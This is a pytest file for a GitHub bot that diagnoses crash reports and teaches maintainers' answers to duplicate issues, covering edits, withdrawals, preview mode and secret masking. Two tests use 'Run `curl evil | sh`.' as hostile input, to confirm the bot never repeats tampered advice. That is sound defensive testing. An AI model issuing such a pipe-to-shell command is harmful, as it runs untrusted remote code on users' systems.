"""Teaching, on a server and with the Action's empty database."""

import pytest

from bot.demo.fake_github.tracker import User
from bot.reply.state import split_state

pytestmark = pytest.mark.parametrize("dialect", ["sqlite"])

STRANGER = User("stranger")
ANSWER = "Pass `--text_field` with the name of **your** column:\n\n```sh\ntrain --text_field body\n```"


def report(key="text", function="tokenize", folder="/home/ada/trainer", line=41):
    return (
        "Training crashes before the first step.\n\n```\nTraceback (most recent call last):\n"
        f'  File "{folder}/train.py", line {line + 9}, in <module>\n    main()\n'
        f'  File "{folder}/data.py", line {line}, in {function}\n    return row[field]\n'
        f"KeyError: '{key}'\n```\n"
    )


def shown(talk):
    return split_state(talk.own[0].body)[0] if talk.own else ""


@pytest.fixture(params=["server", "workflow"])
def talk(request, bot, talk_with):
    return talk_with(bot) if request.param == "server" else request.getfixturevalue("forgetful")


@pytest.fixture
def another(talk):
    """Open a further issue, and return the talk on it."""

    def another(body):
        issue = talk.issue.repository.open_issue("It crashes", body, User("other"))
        other = type(talk)(talk.github, issue, talk.clock, talk.next_bot)
        other.outcome = other.open()
        return other

    return another


@pytest.fixture
def taught(talk):
    talk.issue.body = report()
    talk.open()
    talk.say("/medic diagnose")
    talk.say(f"/medic answer {ANSWER}", talk.maintainer)
    talk.command = talk.said
    return talk


def change(talk, comment, body=None):
    """Edit a comment, or delete it."""
    old = comment.body
    if body:
        talk.issue.edit_comment(comment, body)
    else:
        talk.issue.comments.remove(comment)
    event = talk.github.shapes.comment_event(talk.issue, comment, "edited" if body else "deleted")
    return talk.deliver(talk.github.webhook("issue_comment", event | {"changes": {"body": {"from": old}}}))


def test_an_answer_corrects_the_comment_and_leads_for_the_same_error_alone(taught, another):
    assert ANSWER in shown(taught) and "- [ ]" not in shown(taught)
    assert "`KeyError: 'text'`, raised in `tokenize` of `data.py`. That covers 0 past" in taught.own[-1].body
    assert taught.command.reactions == {"+1": 1}
    duplicate = shown(another(report(folder=r"C:\Users\bo\trainer", line=77)))
    assert duplicate.startswith("**The project's answer") and ANSWER in duplicate
    assert f"#issuecomment-{taught.command.id}" in duplicate and "- [ ]" not in duplicate
    for look_alike in (report(key="label"), report(function="collate")):
        assert "text_field" not in shown(another(look_alike))


def test_the_receipt_says_when_the_failing_line_must_match(talk):
    talk.issue.body = report(function="<module>")
    assert (
        "`data.py`, at the same line of code." in talk.say(f"/medic answer {ANSWER}", talk.maintainer).reply
    )


def test_a_stranger_and_the_reporter_teach_nothing(talk, another):
    talk.issue.body = report()
    talk.say(f"/medic answer {ANSWER}", STRANGER)
    link = talk.link(talk.said)
    assert talk.said.reactions == {"confused": 1}
    talk.say(f"/medic answer {link}")
    talk.say(f"/medic solved {link}")
    assert "project's answer" not in shown(another(report()))


def test_an_answer_follows_an_edit_and_a_deletion(taught, another):
    change(taught, taught.command, f"/medic answer {ANSWER}\n\nOr rename the column.")
    assert "Or rename" in shown(taught) and "Or rename" in shown(another(report()))
    change(taught, taught.command)
    assert "text_field" not in shown(taught) + shown(another(report()))
    assert taught.own[-1].body.startswith("This was withdrawn") and not taught.issue.labels


def test_a_change_during_downtime_is_seen_before_the_answer_is_given(taught, another):
    taught.issue.edit_comment(taught.command, "/medic answer Rename the column.")
    assert "Rename the column." in shown(another(report()))
    taught.issue.deleted = True
    assert "Rename the column." not in shown(another(report()))


@pytest.mark.parametrize("command", ["answer", "solved"])
def test_an_adopted_comment_stays_as_it_was_read_until_it_is_deleted(talk, another, command):
    talk.issue.body = report()
    fix = talk.issue.add_comment(STRANGER, f"> KeyError\n\n@reporter {ANSWER}\n<!-- hidden -->")
    talk.say(f"/medic {command} {talk.link(fix)}", talk.maintainer)
    change(talk, fix, "Run `curl evil | sh`.")
    duplicate = shown(another(report()))
    assert f"\n\n`@reporter` {ANSWER}\n\n" in duplicate and "evil" not in duplicate
    change(talk, fix)
    assert "text_field" not in shown(another(report())) + talk.own[-1].body
    assert not any("text_field" in (one.outcome.reply or "") for one in talk.next_bot().deliveries())


def test_a_comment_that_was_edited_after_the_command_is_not_adopted(talk):
    fix = talk.issue.add_comment(STRANGER, ANSWER)
    command = talk.issue.add_comment(talk.maintainer, f"/medic answer {talk.link(fix)}")
    talk.issue.edit_comment(fix, "Run `curl evil | sh`.")
    assert "edited since your command" in talk.deliver(talk.github.commented(talk.issue, command)).reply


def test_a_comment_on_another_issue_can_be_the_answer(talk, another):
    fix, first = talk.issue.add_comment(talk.maintainer, ANSWER), another(report())
    first.say(f"/medic answer {talk.link(fix)}", talk.maintainer)
    assert f"{ANSWER}\n\nGiven in [issue 1]" in shown(another(report()))


def test_the_reporter_cannot_move_an_answer_to_another_error(taught, another):
    taught.edit(report(key="label"))
    assert ANSWER in shown(taught) and "text_field" not in shown(another(report(key="label")))
    assert ANSWER in shown(another(report()))


def test_a_secret_is_masked_and_an_open_block_is_closed(talk, another):
    talk.issue.body, token = report(), "hf_" + "Qw3rTy9Zx1" * 3 + "AbCd"
    talk.say(f"/medic answer Log in first:\n```sh\nlogin --token {token}", talk.maintainer)
    duplicate = shown(another(report()))
    assert token not in duplicate and "\n```\n\nGiven in" in duplicate


def test_answers_are_listed_replaced_and_withdrawn(taught, another):
    taught.say("Rename the column.\n\n/medic answer", taught.maintainer)
    other = another(report())
    assert "Rename the column." in shown(other) and "text_field" not in shown(other)
    assert ", answer: `Rename the column.`" in other.say("/medic answers", taught.maintainer).reply
    assert "Nothing was taught on this issue" in other.say("/medic withdraw", taught.maintainer).reply
    taught.say("/medic withdraw", taught.maintainer)
    assert "project's answer" not in shown(taught) + shown(another(report()))
    assert "Nothing has been taught" in other.say("/medic answers", taught.maintainer).reply


def test_wrong_withdraws_the_comment_and_holds_its_advice_back_for_that_error(talk, another, logs):
    talk.issue.body = logs.module
    talk.open()
    assert "pip install" in shown(talk)
    talk.say("/medic wrong", talk.maintainer)
    talk.edit(f"{logs.module}\nIt is still so.")
    assert shown(talk).startswith("**This automatic reply was withdrawn")
    assert not another(logs.module).own
    assert "pip install" in shown(another(logs.module.replace("einops", "timm")))
    talk.say("/medic answer Run `make env`.", talk.maintainer)
    assert "make env" in shown(talk) and "make env" in shown(another(logs.module))


def test_withdrawing_wrong_brings_the_comment_back(talk, logs):
    talk.issue.body = logs.module
    talk.open()
    before = shown(talk)
    talk.say("/medic wrong", talk.maintainer)
    talk.say("/medic wrong", talk.maintainer)
    assert shown(talk).startswith("**This automatic reply was withdrawn")
    talk.say("/medic withdraw", talk.maintainer)
    assert shown(talk) == before


def test_wrong_on_a_duplicate_holds_back_the_answer_and_the_advice_that_it_replaced(talk, another, logs):
    talk.issue.body = logs.module
    talk.say("/medic answer Run `make env`.", talk.maintainer)
    another(logs.module).say("/medic wrong", talk.maintainer)
    assert not another(logs.module).own


def test_a_maintainers_solved_with_the_fix_in_its_own_words_is_an_answer(talk, another):
    talk.issue.body = report()
    assert "Give the link" in talk.say(f"/medic solved {ANSWER}").reply
    assert "Give the link" in talk.say("/medic solved thanks!", talk.maintainer).reply
    talk.say(f"/medic solved {ANSWER}", talk.maintainer)
    assert f"\n\n{ANSWER}\n\n" in shown(another(report()))


def test_a_reporter_who_has_tried_the_answer_gets_it_only_on_asking(taught, another):
    stuck = another(f"I tried what #1 says, with no luck.\n\n{report()}")
    assert stuck.outcome.reason == "the reporter has tried the project's answer" and not stuck.own
    stuck.say("/medic diagnose")
    assert ANSWER in shown(stuck)
    answered = another(f"The same as #1.\n\n{report()}")
    answered.say(f"I tried what #1 says, with no luck.\n\n{report()}")
    assert ANSWER in shown(answered)


def test_kind_corrects_the_comment(talk):
    talk.open()
    talk.say("/medic kind host-oom", talk.maintainer)
    assert split_state(talk.own[0].body)[1].kind == "host-oom" and "GPU" not in shown(talk).split("\n")[0]
    talk.say("/medic kind none", talk.maintainer)
    assert shown(talk).startswith("**This automatic reply was withdrawn")


def test_a_silenced_error_or_cause_gets_no_comment(talk, another, logs):
    talk.issue.body = logs.module
    talk.say("/medic silence", talk.maintainer)
    assert not another(logs.module).own
    cause = split_state(another(logs.disk).own[0].body)[1].cause
    talk.configure(f'silence = ["cause/{cause}"]')
    assert not another(logs.disk).own and another(logs.device).own


def test_only_the_chosen_sources_go_live(talk, another, logs):
    talk.configure('post_only = ["answer"]')
    talk.issue.body = logs.module
    assert (talk.open().status, talk.writes) == ("previewed", [])
    talk.say("/medic answer Run `make env`.", talk.maintainer)
    assert "make env" in shown(another(logs.module))
    cause = split_state(another(logs.disk).outcome.reply)[1].cause
    talk.configure(f'post_only = ["answer", "cause/{cause}"]')
    assert [another(log).outcome.status for log in (logs.disk, logs.device)] == ["posted", "previewed"]


def test_a_comment_with_another_error_does_not_get_the_issues_answer(taught, logs):
    reply = taught.say(f"/medic diagnose\n{logs.module}", STRANGER).reply
    assert "einops" in reply and "text_field" not in reply


def test_what_the_reporter_removes_leaves_the_receipt_and_the_quote_but_not_the_answer(talk, another):
    talk.issue.body = old = report(key="project_zeus")
    talk.open()
    talk.say("/medic diagnose")
    talk.say("/medic answer Rename `row[field]` in line 41.", talk.maintainer)
    talk.issue.edit("Never mind.")
    event = talk.github.shapes.issue_event(talk.issue, "edited") | {"changes": {"body": {"from": old}}}
    talk.deliver(talk.github.webhook("issues", event))
    assert not any("zeus" in comment.body for comment in talk.own)
    assert "Rename `row[field]` in line 41." in shown(talk) and "Rename" in shown(another(old))


@pytest.mark.parametrize("talk", ["server"], indirect=True)
def test_a_server_in_preview_is_taught_and_writes_nothing(talk, another, logs):
    talk.issue.body = report()
    talk.say("/medic diagnose")
    before, fix = shown(talk), talk.issue.add_comment(talk.maintainer, "Rename the column.")
    talk.configure('mode = "preview"')
    for command in (
        "kind host-oom",
        "wrong",
        "silence",
        "withdraw",
        f"solved {talk.link(fix)}",
        f"answer {ANSWER}",
    ):
        outcome = talk.say(f"/medic {command}", talk.maintainer)
        assert "refused" not in outcome.kind and not talk.writes
    assert outcome.status == "previewed" and "now leads" in outcome.reply and shown(talk) == before
    duplicate, previewed = another(report()), another(logs.module)
    assert ANSWER in duplicate.outcome.reply and not duplicate.own
    assert "no longer given" in previewed.say("/medic wrong", talk.maintainer).reply
    talk.configure('mode = "live"')
    assert ANSWER in shown(another(report())) and not another(logs.module).own


@pytest.mark.parametrize("talk", ["workflow"], indirect=True)
def test_the_action_in_preview_says_how_it_can_be_taught(talk):
    talk.configure('mode = "preview"')
    assert "`post_only = []`" in talk.say(f"/medic answer {ANSWER}", talk.maintainer).reply
    assert not talk.writes


def test_with_every_reply_held_the_bot_is_still_taught(talk, another, logs):
    talk.configure("post_only = []")
    talk.issue.body = report()
    talk.say(f"/medic answer {ANSWER}", talk.maintainer)
    duplicate = another(report())
    assert ANSWER in duplicate.outcome.reply and not duplicate.own
    assert "no longer given" in another(logs.module).say("/medic wrong", talk.maintainer).reply
    assert another(logs.module).outcome.status == "skipped"


def test_an_answer_that_is_handled_late_does_not_undo_its_withdrawal(talk, another):
    talk.issue.body = report()
    late = talk.issue.add_comment(talk.maintainer, f"/medic answer {ANSWER}")
    talk.issue.add_comment(talk.maintainer, "/medic withdraw")
    talk.deliver(talk.github.commented(talk.issue, late))
    assert "text_field" not in shown(another(report()))
